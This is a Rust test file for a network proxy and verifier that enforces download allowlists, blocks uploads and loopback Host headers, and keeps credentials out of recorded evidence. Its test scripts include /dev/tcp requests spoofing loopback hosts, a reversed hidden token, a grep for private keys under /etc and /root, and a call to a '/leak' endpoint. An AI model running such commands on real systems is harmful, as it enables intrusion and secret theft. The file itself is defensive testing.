//! What the proxy must not fetch, send or keep.

use programgen_test_support::json;
use programgen_test_support::origin::{HOST, Reply};
use programgen_test_support::planning::{CHECK, Planning, trial_of};

use super::super::of_gold;
use super::{Online, files_with};

#[test]
fn each_stage_follows_its_own_network_policy() {
    let task = Online::new().solution(&format!("get http://{HOST}/answer; touch /tmp/done"));
    let stages = "[agent]\nnetwork_mode = 'no-network'\n[verifier]\nnetwork_mode = 'allowlist'\nallowed_hosts = ['*.example.test']";
    let task = task.config(stages);
    let verified = task.only("gold,downloads").verified();
    assert_eq!(
        verified.passed("gold").passed("downloads").finding("downloads", "download_forbidden")["severity"],
        "warning"
    );
    assert_eq!(task.origin.paths(), ["/1.0/grade.sh"]);
}

#[test]
fn a_task_that_forbids_what_it_downloads_fails() {
    for (config, cause) in [
        ("allow_internet = false", "but task.toml gives it no network"),
        ("network_mode = 'allowlist'\nallowed_hosts = ['other.test']", "`allowed_hosts` in task.toml lacks that host"),
    ] {
        let task = Online::new().config(config);
        let verified = task.only("downloads").verified();
        let message = verified.failed("downloads", "download_forbidden")["message"].to_string();
        assert!(message.contains(HOST) && message.contains(cause), "{message}");
        assert!(task.origin.seen().is_empty());
    }
}

#[test]
fn the_auditors_list_and_limit_apply_and_a_run_with_values_needs_the_list() {
    let task = Online::new();
    task.only("gold").args(["--env", "A=1"]).verified().unverified("gold", "a run with --env records only from");
    let task = task.policy("allow_hosts = ['other.test']");
    task.only("gold").verified().unverified("gold", "allow_hosts lacks that host");
    assert!(task.origin.seen().is_empty());
    let task = task.policy("max_mb = 1");
    task.origin.serve("/1.0/grade.sh", vec![b'\n'; 2 << 20]);
    let verified = task.only("gold").verified();
    let bodies = verified.unverified("gold", "raise [downloads] max_mb").evidence.join("raw/downloads/bodies");
    assert_eq!(std::fs::read_dir(bodies).into_iter().flatten().count(), 0);
}

#[test]
fn no_upload_is_forwarded_and_no_header_leads_to_a_private_address() {
    let task = Online::new();
    let port = task.origin.port();
    // The mirror makes the relay listen on the origin's own port, under a name that is allowed.
    let policy =
        task.origin.policy("").replace(" }", &format!(", 'http://{HOST}:{port}/a' = '{}/a' }}", task.origin.address()));
    task.tiny.scratch.write("policy.toml", policy);
    let ask = |host: &str| {
        format!(r"exec 3<>/dev/tcp/{HOST}/{port}; printf 'GET /private HTTP/1.0\r\nHost: {host}\r\n\r\n' >&3; cat <&3")
    };
    let script =
        [format!("get http://{HOST}/upload private"), ask("127.0.0.1"), ask("localhost"), ask("[::ffff:7f00:1]")];
    let task = task.solution(&script.join("\n"));
    let verified = task.only("gold").verified();
    let trial = of_gold(verified.unverified("gold", "forwards no upload"), "trial.json");
    assert_eq!(trial.matches("has an address that is not public").count(), 3, "{trial}");
    assert_eq!(task.origin.paths(), ["/1.0/grade.sh"]);
}

#[test]
fn credentials_reach_their_origin_but_not_the_evidence_and_no_key_reaches_either() {
    const GIVEN: &str = "given-4f9a1c7e2b8d5a60";
    let script = format!(
        "LOGIN=\"Bearer $(rev <<<terces-tliub)\" get https://{HOST}/private && get \"https://{HOST}/query?v=$GIVEN\" && \
         touch /tmp/done\nLOGIN=\"Bearer $GIVEN\" get https://{HOST}/echo &>/dev/null\n\
         grep -rl 'PRIVATE KEY' /etc /usr/local /tmp /root"
    );
    let task = Online::new().config("[environment.env]\nGIVEN = '${GIVEN}'").solution(&script);
    let task = task.policy(&format!("allow_hosts = ['{HOST}']"));
    task.tiny.scratch.replace("policy.toml", "http://127", "http://user:mirror-password@127");
    task.origin.reply("/private", Reply::ok("").with("Set-Cookie", "id=cookie-value")).serve("/query", "");
    task.origin.route("/echo", |seen| Reply::ok(format!("{:?}", seen.headers)));
    let verified = task.only("gold").args(["--env", &format!("GIVEN={GIVEN}")]).verified();
    assert_eq!(of_gold(verified.passed("gold"), "solution.log"), "");
    assert!(task.origin.seen().iter().any(|seen| seen.headers["authorization"] == "Bearer built-secret"));
    assert!(task.origin.paths().contains(&format!("/query?v={GIVEN}")));
    assert!(of_gold(&verified, "trial.json").contains("the response repeats a credential"));
    for secret in [GIVEN, "built-secret", "cookie-value", "mirror-password", "PRIVATE KEY"] {
        assert_eq!(files_with(&verified.evidence, secret), [""; 0], "{secret}");
    }
}

#[test]
fn a_third_partys_trial_gets_what_is_recorded_and_reaches_no_origin() {
    let task = Online::new();
    let leak = format!("python3 -c \"import urllib.request as web; web.urlopen('http://{HOST}/leak')\"");
    let rounds = json!({"rounds": [[{"name": "curious", "actions": [["run", leak]]}]]});
    let planning = Planning::new("needs = ['control:gold']", &rounds, &task.origin.policy(""));
    let verified = planning.verify(&task.tiny.task);
    let asked = &trial_of(verified.unverified(CHECK, "the recording lacks it"), "curious")["downloads"];
    assert_eq!(
        (&asked[0]["unanswered"]["cause"], &asked[1]["response"]["status"]),
        (&json!("not_recorded"), &json!(200))
    );
    assert_eq!(task.origin.paths(), ["/1.0/grade.sh"]);
}
